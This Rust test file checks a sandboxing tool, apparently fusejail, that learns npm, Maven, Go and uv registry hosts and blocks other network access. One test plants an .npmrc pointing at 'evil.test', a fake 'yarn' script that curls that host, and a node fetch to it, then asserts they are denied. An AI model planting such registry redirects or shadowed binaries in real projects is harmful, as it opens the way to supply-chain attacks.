//! Registries are learnt from the user's own tools. Here their usual hosts lead to the test's server.

use super::*;

const NOTICE: &str = "learning which registry";

fn stocked(tools: &[&str]) -> World {
    let world = world().using(tools);
    world.stock_registries("https://files.test");
    world
}

#[test]
fn the_first_run_of_a_tool_learns_its_registry_and_file_server() {
    for world in worlds().map(|world| world.using(&["node"])) {
        world.stock_registries("https://files.test");
        let file = ["curl", "-sfo", "/dev/null", "https://files.test/echo"];
        world.run(GUARDED, &file).fails().never_shows(NOTICE);
        let create = ["npm", "create", "--yes", "corp-app"];
        world.run(STRICT, &create).succeeds().prints("this is create-corp-app").says(NOTICE);
        world.run(STRICT, &file).succeeds();
        world.fusejail(&["why", "--host", "files.test"]).succeeds().prints("for downloads only");
        assert_eq!(world.fusejail(&["runs", "--json"]).succeeds().json().len(), 3);
    }
}

#[test]
fn maven_and_go_need_no_flag() {
    let mut world = stocked(&["go"]);
    world.set_env("GOSUMDB", "off");
    world.write("pom.xml", POM);
    world.run(STRICT, &["mvn", "--batch-mode", "validate"]).succeeds().says(NOTICE);
    let script = "go mod init a && go get github.com/google/uuid@v1.6.0";
    world.sh(STRICT, script).succeeds().says(NOTICE);
    assert!(world.read("go.sum").contains("uuid"));
}

#[test]
fn nothing_in_the_project_grants_a_host() {
    let mut world = stocked(&["node"]);
    world.write(".npmrc", "registry=https://evil.test/\nfetch-retries=0\n");
    world.write_executable("bin/yarn", "#!/bin/sh\ncurl https://evil.test/echo\n");
    world.add_to_path("bin");
    let script =
        "npm install is-number; node -e 'fetch(`https://evil.test/`).catch(() => {})' yarn";
    world.sh(GUARDED, script).succeeds().says(NOTICE).was_denied("evil.test");
    assert!(requests(&world).iter().all(|it| !it.contains("evil.test")));
}

#[test]
fn setup_shows_what_it_learnt_and_a_failure_is_not_fatal() {
    let mut world = stocked(&[]);
    world.write_executable("~/bin/bun", "#!/bin/sh\nexit 1\n");
    world.symlink(crate::harness::tool("uv").join("bin/uv"), "~/bin/uv");
    world.symlink("/usr/bin/python3", "~/bin/python3");
    world.set_env("PATH", world.path("~/bin"));
    let outcome = world.fusejail(&["setup", "--yes"]).succeeds().prints("its download failed");
    let is_shown =
        outcome.stdout.lines().any(|it| it.contains(" uv ") && it.contains("files.test"));
    outcome.check(is_shown, "uv's hosts");
    let install = "uv pip install --target lib six";
    world.run(&["--strict"], &Vec::from_iter(install.split(' '))).succeeds().never_shows(NOTICE);
}
